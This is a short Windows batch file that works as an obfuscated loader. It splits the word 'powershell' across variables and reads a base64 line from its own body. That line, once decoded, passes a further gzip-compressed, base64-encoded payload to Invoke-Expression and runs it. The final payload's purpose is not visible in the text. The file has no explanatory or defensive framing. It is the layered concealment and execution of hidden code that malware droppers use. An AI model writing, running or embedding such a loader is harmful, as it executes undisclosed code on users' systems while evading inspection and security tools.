@echo off
set "SELF=%~f0"
set "a=power"
set "b=shell"
%a%%b% -nop -c "$l=[IO.File]::ReadAllLines($env:SELF)|?{$_.StartsWith('::: ')};iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($l.Substring(4))))"
exit /b
::: SUVYICgoTmV3LU9iamVjdCBJTy5TdHJlYW1SZWFkZXIoKE5ldy1PYmplY3QgSU8uQ29tcHJlc3Npb24uR3ppcFN0cmVhbShbSU8uTWVtb3J5U3RyZWFtXVtDb252ZXJ0XTo6RnJvbUJhc2U2NFN0cmluZygnSDRzSUFBQUFBQUFDQTR2MjlOZHp5OHhKamJXeUNpL0tMRWwxek1rSlNhMG8wVkJTU2MwcnN3cHg5UTJJU1NvdFNzbFB6bzR2elN0SVRNNU9UZEZMU1N4UjBsRlBTVTNPcjFUWEJBQXBQODI0UVFBQUFBPT0nKSxbSU8uQ29tcHJlc3Npb24uQ29tcHJlc3Npb25Nb2RlXTo6RGVjb21wcmVzcykpKSkuUmVhZFRvRW5kKCkp
